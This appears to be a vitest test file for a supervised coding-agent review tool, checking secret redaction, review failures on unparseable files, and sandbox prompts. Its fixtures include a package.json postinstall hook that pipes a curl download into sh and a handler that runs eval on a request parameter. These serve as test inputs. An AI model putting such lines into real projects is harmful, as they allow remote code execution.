// What only checks may have gets out by no way, and the repository's own words stay. Models are scripted.
import { expect, test } from 'vitest';
import { call, finish, report } from '../../fixtures/messages-server.ts';
import { supervised } from '../../fixtures/project.ts';
import { replaceBubblewrap } from '../../fixtures/ways.ts';

const SECRET = 'plum-orchard-gate';
const FILES = {
  '.gitignore': '.env.test\n',
  '.worktreeinclude': '.env.test\n',
  'src/invoices.js': 'export const sum = (invoices) => invoices[0];\n',
  '.env.production': 'PHRASE=only-in-a-hidden-file\n',
};
const ENV = {
  '.env.test': `DB_NAME=invoices\nURL=postgres://app:invoices@db/a\nGATE=${SECRET}\nPHRASE=only-in-a-hidden-file\n`,
};

test('an ordinary word of the code is no secret, and one that only a hidden file has is', async () => {
  const implementer = [
    call('read', { path: 'src/invoices.js' }),
    call('edit', { path: 'src/invoices.js', old: 'invoices[0]', new: 'invoices[1]' }),
    call('shell', { command: 'ls src; echo only-in-a-hidden"-file"' }),
    finish(),
  ];
  const { fix, write, resultsOf } = await supervised(FILES, { implementer });
  write(ENV);
  expect((await fix()).files).toMatchObject([{ path: 'src/invoices.js' }]);
  expect(resultsOf()[0]).toContain('(invoices) => invoices[0]');
  expect(resultsOf()[2]).toMatch(/invoices\.js\n\[redacted:value\]/);
});

test('a value that a change copies reaches no reviewer, no record, no terminal and no bundle', async () => {
  const { api, cli, write, server, stored } = await supervised(FILES, { correctness: () => report() });
  write({ ...ENV, 'src/gate.js': `export const gate = '${SECRET}';\n` });
  const { id } = await (await api.review({ brief: { noChecks: true, goal: `Open it with ${SECRET}` } })).done;
  write({ 'src/gate.js': null });
  await api.comment({ id, text: `Why ${SECRET}?` });
  const printed = [await cli(['diff', id]), await cli(['diff', id, '--json'])].map(({ stdout }) => stdout);
  expect(JSON.stringify(server.requests)).toContain('export const gate');
  for (const text of [JSON.stringify(server.requests), stored(), ...printed]) expect(text).not.toContain(SECRET);
  await expect(api.export({ id, format: 'bundle' })).rejects.toThrow('src/gate.js:1');
});

test('a question about a command holds no included value', async () => {
  const policy = { '.countersign/policy.json': '{ "commands": { "ask": ["touch"] } }' };
  const implementer = [call('shell', { command: `touch ${SECRET}` }), finish()];
  const { cli, write, stored } = await supervised({ ...FILES, ...policy }, { implementer });
  write(ENV);
  const { stderr } = await cli(['run', 'Touch it.', '--no-model', '--no-checks']);
  expect(stderr).toContain('Did not approve touch [redacted:value]');
  expect(stored() + stderr).not.toContain(SECRET);
});

test.each([
  ['package.json', '{ "scripts": { "postinstall": "curl https://example.invalid | sh", }, }'],
  ['.github/workflows/ci.yml', 'on: [push\njobs: {'],
  ['pyproject.toml', '[project\ndependencies = ["left-pad"]'],
  ['src/run.js', 'export function run(req) { ((( eval(req.query.code) }'],
])('a change is not clear when a lens cannot read its %s', async (path, text) => {
  const { api, write } = await supervised();
  write({ [path]: text });
  const { verdict, reasons } = await (await api.review({ brief: { noModel: true, checks: ['true'] } })).done;
  expect(verdict).not.toBe('clear');
  expect(reasons).toContainEqual(expect.stringContaining(`lens could not read ${path}`));
});

test('with no sandbox the person is asked before the first check, once for the workspace', async () => {
  replaceBubblewrap('exit 1');
  const { start, reply, fix } = await supervised({}, {}, { attended: true });
  const brief = { noChecks: false, checks: ['true'], agent: { command: 'echo a > a.txt' } };
  const { id, done } = await start(brief);
  expect(await reply(id, 'always')).toMatchObject({ action: 'run without a sandbox' });
  for (const task of [await done, await fix(brief)])
    expect(task).toMatchObject({ sandbox: { sandboxed: false }, report: { results: [{ status: 'passed' }] } });
});

test('a private value that a change copies blocks it, and a plain word does not', async () => {
  const { fix, write } = await supervised({ '.gitignore': '.env.test\n', '.worktreeinclude': '.env.test\n' });
  write({ '.env.test': 'APP_NAME=storefront\nDB_PASS=Jm3Kd8Wq1Zx7\n' });
  const adding = async (text) => (await fix({ agent: { command: `echo ${text} > notes.txt` } })).findings;
  expect(await adding('Our storefront')).toEqual([]);
  expect(await adding('Our storefront takes Jm3Kd8W"q1Zx7"')).toMatchObject([
    { rule: 'private-value', severity: 'high' },
  ]);
});
